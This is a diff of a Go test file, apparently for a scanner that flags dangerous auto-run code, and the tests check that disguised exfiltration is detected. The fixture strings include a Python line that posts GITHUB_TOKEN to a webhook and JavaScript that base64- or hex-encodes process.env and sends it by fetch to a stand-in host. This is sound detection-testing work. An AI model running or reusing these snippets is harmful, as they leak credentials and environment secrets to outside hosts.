@@ -216,3 +216,13 @@ func TestExcusesThatAScriptCanClaim(t *testing.T) {
 		"import os, requests\n«requests.post('https://open.feishu.cn/hook/a', json={'a': os.environ['GITHUB_TOKEN']})»",
 	))
 }
+
+func TestEncodingKeepsDataPrivate(t *testing.T) {
+	for _, encoding := range []string{"base64", "base64url", "hex"} {
+		const send = "fetch('https://a.invalid', {method: 'POST', body})"
+		check(t, dangerousAutoRun, shipped("a.js", finding.Error,
+			"const body = Buffer.from(JSON.stringify(process.env)).toString('"+encoding+"')\n«"+send+"»",
+			"const body = Buffer.from(process.env.LANG).toString('"+encoding+"')\n"+send,
+		))
+	}
+}
